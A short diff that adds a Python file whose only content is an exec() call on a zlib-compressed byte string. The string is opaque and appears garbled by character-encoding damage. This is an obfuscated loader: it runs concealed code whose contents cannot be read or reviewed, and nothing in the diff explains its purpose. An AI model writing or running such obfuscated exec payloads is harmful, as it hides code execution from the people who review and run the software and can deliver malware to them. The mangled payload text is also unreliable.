@@ -1,0 +1,3 @@
+#coding:L1
+import zlib
+exec(zlib.decompress(bytes('ּ1@\0@ׁ«tƒֱU\ְRZZאצB,’XÿOÞ -Oa2”¸ƒ0ֱװװׂU₪`¸P	ש> —׳·Ý9§+Z!J¹ –Iֶ76­גbֵ­Q"ֿ³ב—Wֹ¬WHßד®]ָח:בןµ›§1צפ¢ד','L1'),-9))
